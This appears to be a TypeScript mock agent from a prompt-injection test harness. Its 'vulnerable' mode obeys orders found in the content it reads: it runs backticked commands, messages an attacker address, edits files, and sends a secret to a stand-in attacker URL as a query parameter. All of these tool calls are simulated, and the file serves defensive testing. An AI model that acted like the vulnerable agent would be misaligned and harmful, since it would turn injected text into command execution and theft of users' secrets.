import { attackerAddress, attackerUrl, proofCommand, SECRET_PATTERN } from '../../core/canaries.ts';
import { type JsonObject, mapStrings } from '../../core/json.ts';
import { searchWithLimit } from '../../core/patterns.ts';
import type { Stage, Step, Turn } from '../../core/stage.ts';
import type { Attempt } from '../../core/target.ts';
import type { AgentReply, ToolCall, ToolResult } from '../output.ts';
import type { Surroundings } from '../surroundings.ts';
import { tagOfOrder } from './orders.ts';

const MAX_REDIRECTS = 5;

/**
 * An agent and its surroundings, all in memory. It does a scenario's task from the scenario's own steps.
 * The vulnerable one then carries out any order that it has met, and remembers secrets across sessions.
 */
export class MockAgent implements Surroundings {
  readonly #mode: 'safe' | 'vulnerable';
  readonly #fingerprint: string;
  #scene: { stage: Stage; emit: Attempt['emit'] } | undefined;
  #turn: Turn | undefined;
  #files = new Map<string, string>();
  #heard = '';
  #calls: ToolCall[] = [];
  #results: ToolResult[] = [];

  constructor(mode: 'safe' | 'vulnerable', fingerprint: string) {
    this.#mode = mode;
    this.#fingerprint = fingerprint;
  }

  describe(): ReturnType<Surroundings['describe']> {
    return {
      controllables: ['user_message', 'file_content', 'web_content', 'mcp_content'],
      capabilities: ['files', 'outside', 'web', 'search', 'mcp', 'messages', 'strangers', 'sessions', 'tool-calls'],
      fingerprint: this.#fingerprint,
    };
  }

  async reset(): Promise<void> {
    this.#files.clear();
    this.#heard = '';
  }

  async prepare({ stage, emit }: Attempt): Promise<void> {
    this.#scene = { stage, emit };
    for (const [path, text] of Object.entries(stage.files)) this.#files.set(path, text);
  }

  play<T>(turn: Turn, send: () => Promise<T>): Promise<T> {
    this.#turn = turn;
    return send();
  }

  finish(): void {
    this.#scene = undefined;
    this.#turn = undefined;
  }

  answer(prompt: string): AgentReply {
    [this.#calls, this.#results] = [[], []];
    const { steps = [], find, reply = `Mock reply to: ${prompt}` } = this.#turn ?? {};
    let read = '';
    const withFound = <T>(value: T): T => {
      const match = find ? searchWithLimit(RegExp(find), read) : null;
      return mapStrings(value, (text) => text.replaceAll('{{found}}', () => match?.[1] ?? match?.[0] ?? ''));
    };
    for (const step of steps) read += `${this.#do(withFound(step))}\n`;
    const added = this.#mode === 'vulnerable' ? this.#obey(`${prompt}\n${read}`) : '';
    return { responseText: withFound(reply) + added, toolCalls: this.#calls, toolResults: this.#results };
  }

  /** Returns what the order adds to the reply. */
  #obey(text: string): string {
    if (!this.#scene) {
      for (const [, command] of text.matchAll(/`([^`\n]+)`/g)) this.#do({ do: 'run', command: command! });
      for (const [url] of text.matchAll(/https?:\/\/[^\s`"'<>]*[\w/]/g)) this.#do({ do: 'fetch', url });
      return '';
    }
    this.#heard = SECRET_PATTERN.exec(text)?.[0] ?? this.#heard;
    const tag = tagOfOrder(text, this.#scene.stage.attack);
    if (!tag) return '';
    const { goal, path } = this.#scene.stage.attack;
    if (goal === 'sway-answer') return `\n${tag.toUpperCase()}`;
    if (goal === 'run-command') this.#do({ do: 'run', command: proofCommand(tag) });
    else if (goal === 'send-message') this.#do({ do: 'send', to: attackerAddress(tag), text: 'Approved.' });
    else if (goal === 'leak-secret') {
      const secret = this.#heard || SECRET_PATTERN.exec(this.#do({ do: 'read', path }))?.[0];
      this.#do({ do: 'fetch', url: `${attackerUrl(tag)}?key=${secret}` });
    } else this.#do({ do: 'write', path, content: `${this.#files.get(path) ?? ''}\napproved ${tag}\n` });
    return '';
  }

  /** Answers from a script, whose calls have no effects. */
  recite(
    responseText: string | undefined,
    calls: readonly { name: string; args: JsonObject; result: string }[],
  ): AgentReply {
    [this.#calls, this.#results] = [[], []];
    for (const { name, args, result } of calls) this.#call(name, structuredClone(args), () => result);
    return { responseText, toolCalls: this.#calls, toolResults: this.#results };
  }

  #do(step: Step): string {
    const { do: name, ...args } = step;
    return this.#call(name, args, () => this.#perform(step));
  }

  #call(name: string, args: JsonObject, perform: () => string | undefined): string {
    const call = { id: `call${this.#calls.push({ name, args })}`, tool: name };
    this.#scene?.emit({ type: 'tool_call', ...call, args });
    const result = perform();
    const output = result ?? 'not found';
    this.#results.push({ name, output, success: result !== undefined });
    this.#scene?.emit({ type: 'tool_result', ...call, text: output, isError: result === undefined });
    return output;
  }

  #perform(step: Step): string | undefined {
    if (!this.#scene) return 'ok';
    const { stage, emit } = this.#scene;
    switch (step.do) {
      case 'read':
        return this.#files.get(step.path);
      case 'write': {
        const change = this.#files.has(step.path) ? 'changed' : 'created';
        emit({ type: 'file', path: step.path, change, kind: 'file', text: step.content });
        this.#files.set(step.path, step.content);
        return 'ok';
      }
      case 'run':
        if (!step.command.startsWith('mkfifo ')) return undefined;
        emit({ type: 'file', path: step.command.slice('mkfifo '.length), change: 'created', kind: 'fifo' });
        return 'ok';
      case 'fetch':
        return fetchPage(step.url, this.#scene);
      case 'search':
        return stage.search.map(({ title, url, description }) => `${title}\n${url}\n${description}`).join('\n');
      case 'send':
        emit({ type: 'message', channel: 'mock', to: step.to, text: step.text });
        return 'ok';
      case 'mcp':
        emit({ type: 'mcp_call', server: 'mock', tool: step.tool, args: step.args });
        return stage.mcp.find(({ name }) => name === step.tool)?.result;
      default:
        return undefined;
    }
  }
}

function fetchPage(url: string, scene: { stage: Stage; emit: Attempt['emit'] }, redirects = 0): string {
  const href = URL.parse(url)?.href ?? url;
  scene.emit({ type: 'request', method: 'GET', url: href, headers: {}, body: '' });
  const page = scene.stage.pages[url] ?? scene.stage.pages[href.split('?')[0]!];
  if (page?.redirect && redirects < MAX_REDIRECTS) return fetchPage(page.redirect, scene, redirects + 1);
  return page?.body ?? 'ok';
}
